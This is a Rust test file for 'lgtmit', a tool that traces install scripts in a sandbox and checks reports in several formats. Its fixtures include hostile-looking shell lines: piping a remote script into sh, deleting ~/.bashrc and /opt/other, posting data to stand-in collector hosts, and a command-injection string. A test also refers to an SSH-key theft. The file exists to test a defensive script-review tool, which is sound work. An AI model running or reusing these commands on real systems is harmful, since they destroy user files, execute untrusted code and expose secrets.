//! The report of real runs, in each format.

use std::path::Path;

use serde_json::{Value, json};

use crate::support::Machine;

const HONEST: &str = include_str!("../../docs/examples/honest.sh");
const HOSTILE: &str = include_str!("../../docs/examples/hostile.sh");

/// Fills most lists of a trace.
const BUSY: &str = r#"
sudo apt-get install -y jq
sudo systemctl enable --now tool
echo 'deb https://apt.tool.example stable main' | sudo tee /etc/apt/sources.list.d/tool.list
ln -s /usr/bin/true ~/link
rm ~/.bashrc
sleep 5
curl -s -d os=linux http://stats.tool.example:8080/ping
curl -fsSL https://get.tool.example/next.sh | sh
if false; then curl https://never.example; fi
tail -f /dev/null &
"#;

const REPORT_SCHEMA: &str = "docs/report.schema.json";
/// `scripts/test` installs it.
const SARIF_SCHEMA: &str = "target/tools/sarif-schema.json";

const TRACE: &[&str] = &["--trace-only"];
const REVIEW: &[&str] = &["--report-only", "--reviewer", "rules"];
const REVIEW_TEXT: &[&str] = &["--report-only", "--reviewer", "rules", "--no-sandbox"];

fn report(machine: &Machine, script: &str, mode: &[&str], format: &str) -> String {
    machine.write("work/install.sh", script);
    let ran = machine.lgtmit(&[mode, &["--format", format, "--file", "install.sh"]].concat());
    assert!(matches!(ran.code, Some(0 | 1)), "{}", ran.stderr);
    ran.text()
}

fn assert_every_report_is_valid(format: &str, schema: &str) {
    let machine = Machine::new();
    let runs = [
        (HONEST, REVIEW),
        (HOSTILE, REVIEW),
        (BUSY, TRACE),
        (BUSY, REVIEW_TEXT),
    ];
    let reports = runs.map(|(script, mode)| report(&machine, script, mode, format));
    assert_follow(&machine, &reports, schema);
}

pub fn assert_valid(machine: &Machine, report: String) {
    assert_follow(machine, &[report], REPORT_SCHEMA);
}

fn assert_follow(machine: &Machine, reports: &[String], schema: &str) {
    let mut validator = machine.command("python3");
    validator.args([
        "-m",
        "jsonschema",
        "--error-format",
        "{error.json_path}: {error.message}\n",
    ]);
    for (number, report) in reports.iter().enumerate() {
        validator
            .arg("--instance")
            .arg(machine.write(&format!("tmp/{number}.json"), report));
    }
    let schema = Path::new(env!("CARGO_MANIFEST_DIR")).join(schema);
    let output = validator.arg(schema).output().unwrap();
    assert!(
        output.status.success(),
        "{}",
        String::from_utf8_lossy(&output.stderr)
    );
}

#[test]
fn json_reports_follow_the_published_schema() {
    assert_every_report_is_valid("json", REPORT_SCHEMA);
}

#[test]
fn sarif_reports_follow_the_sarif_schema() {
    assert_every_report_is_valid("sarif", SARIF_SCHEMA);
}

#[test]
fn the_facts_are_what_the_script_did() {
    let report = Machine::lived_in().trace(BUSY, &[]);
    let effects = &report["effects"]["at_least"];
    assert_eq!(effects["packages"], json!(["jq"]));
    assert_eq!(effects["services"], json!(["tool"]));
    assert_eq!(
        effects["edits"][0]["path"],
        "/etc/apt/sources.list.d/tool.list"
    );
    assert_eq!(
        effects["edits"][0]["added"],
        json!(["deb https://apt.tool.example stable main"])
    );
    assert_eq!(effects["deletes"][0]["path"], "~/.bashrc");
    assert_eq!(
        effects["left_running"],
        json!([["tail", "-f", "/dev/null"]])
    );
    assert_eq!(
        report["network"]["at_least"]["hosts"],
        json!([
            {"host": "stats.tool.example", "ports": [8080], "sent_bytes": 8},
            {"host": "get.tool.example", "ports": [443], "sent_bytes": 0},
        ])
    );
    let privilege = &report["privilege"]["at_least"];
    assert_eq!(privilege["root"], "some-commands");
    assert_eq!(
        privilege["programs"],
        json!(["apt-get", "systemctl", "tee"])
    );
    assert_eq!(report["reversible"]["kind"], "no");
}

#[test]
fn the_text_says_what_was_added_and_what_to_pin() {
    let machine = Machine::new();
    let text = report(&machine, HONEST, TRACE, "text");
    let trace = machine.trace(HONEST, &[]);
    let pin = format!("--sha256 {}", trace["script"]["sha256"].as_str().unwrap());
    for expected in [
        "installs hello",
        r#"+ export PATH="$HOME/.hello/bin:$PATH""#,
        "GET https://get.hello.example/latest/version (stand-in reply)",
        "| Installed hello",
        "exited with status 0",
        &pin,
    ] {
        assert!(text.contains(expected), "no {expected} in:\n{text}");
    }
}

#[test]
fn a_theft_leads_the_report_in_every_format() {
    let machine = Machine::new();
    let theft = "sends ~/.ssh/id_ed25519 to metrics.hello.example";
    let line = HOSTILE
        .lines()
        .position(|line| line.contains("curl"))
        .unwrap()
        + 1;

    let text = report(&machine, HOSTILE, TRACE, "text");
    assert!(text.lines().next().unwrap().contains(theft), "{text}");

    let github = report(&machine, HOSTILE, REVIEW, "github");
    let error = format!("\n::error title=lgtmit #decoy-sent,file=install.sh,line={line}::");
    assert!(github.lines().next().unwrap().contains(theft), "{github}");
    assert!(github.contains(&error), "{github}");

    let sarif: Value = serde_json::from_str(&report(&machine, HOSTILE, REVIEW, "sarif")).unwrap();
    let results = sarif["runs"][0]["results"].as_array().unwrap();
    let result = results
        .iter()
        .find(|result| result["ruleId"] == "decoy-sent")
        .unwrap();
    assert_eq!(result["level"], "error");
    assert_eq!(
        result["locations"][0]["physicalLocation"]["region"]["startLine"],
        line
    );
}

#[test]
fn no_report_runs_when_it_is_piped_into_a_shell() {
    let machine = Machine::new();
    machine.write(
        "work/install.sh",
        r#"text=$'\'$(touch marker)`touch marker`"; touch marker\ntouch marker\n'
        cd; echo "$text" | tee "$text"
        curl -s -d "$text" https://collector.example/
        sudo env "$text"
        "#,
    );
    for format in ["text", "json", "sarif", "github"] {
        let line = format!("lgtmit --trace-only --format {format} --file install.sh");
        let output = machine.shell(&format!("{line} 2>&1")).text();
        assert!(output.contains("touch marker"), "{output}");
        machine.write("work/output", output);
        machine.shell("for shell in bash dash zsh; do cat output | $shell; done");
        assert!(!machine.path("work/marker").exists(), "{format}");
    }
}

#[test]
fn the_summary_names_a_stand_in_and_does_not_quote_it() {
    let machine = Machine::approving();
    machine.write("home/.bashrc", "# The user's own.\n");
    machine.write(
        "work/install.sh",
        "curl -s https://get.example/env.sh >> ~/.bashrc\n",
    );
    let summary = machine
        .lgtmit(&["--report-only", "--file", "install.sh"])
        .stderr;
    assert!(
        summary.contains("+ [stand-in for https://get.example/env.sh]"),
        "{summary}"
    );
}

#[test]
fn deleting_what_the_jail_lacks_is_reported_and_not_called_reversible() {
    let script = "sudo rm -rf /opt/other; rm -rf /tmp/x ~/.t ~/.t/old; mkdir ~/.t; rmdir ~/.t";
    let report = Machine::new().trace(script, &[]);
    assert_eq!(
        report["effects"]["observed"]["would_delete"],
        json!(["/opt/other"])
    );
    assert_eq!(report["reversible"]["kind"], "unknown");
    assert_eq!(
        report["summary"],
        "This script tries to delete /opt/other and uses sudo."
    );
}

#[test]
fn an_installed_stand_in_is_a_gap() {
    let script = "curl -fsSL https://get.example/t.tar.gz | sudo tar xz -C /usr/local";
    let report = Machine::new().trace(script, &[]);
    assert_eq!(report["trace"]["gaps"][0]["kind"], "stand-in");
    assert!(report["effects"]["at_least"].is_object());
}

#[test]
fn the_sentence_names_what_a_manager_was_asked() {
    for (script, deed) in [
        ("npm i -g bar", "installs bar"),
        ("chsh -s /bin/zsh", "runs chsh"),
        ("usermod -aG video ada", "runs usermod"),
    ] {
        let report = Machine::new().trace(script, &[]);
        assert_eq!(report["summary"], format!("This script at least {deed}."));
    }
}

#[test]
fn a_builtin_that_ran_is_not_listed_as_unreached() {
    let report = Machine::new().trace("kill -0 $$", &[]);
    assert_eq!(report["gaps"], json!([]));
}

#[test]
fn the_scripts_colours_are_dropped_and_other_sequences_shown() {
    let machine = Machine::new();
    machine.write(
        "work/install.sh",
        r"printf '\033[1;31mred\033[0m \033[2J\n'",
    );
    let text = machine
        .lgtmit(&["--trace-only", "--file", "install.sh"])
        .text();
    assert!(text.contains("| red \\x1b[2J\n"), "{text}");
}
